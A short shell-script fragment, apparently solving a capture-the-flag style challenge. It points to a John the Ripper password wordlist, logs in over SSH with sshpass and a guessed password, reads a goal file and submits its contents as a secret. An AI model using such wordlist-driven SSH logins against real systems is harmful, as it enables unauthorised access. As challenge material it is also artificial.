# It is in /usr/share/wordlists/john.lst. Each wrong guess costs seconds, so a check skips them.
enter sshpass -p "$password" "${ssh[@]}" "$user@$address" bash
secret=$(retry cat "$goal.txt")
submit "$secret"
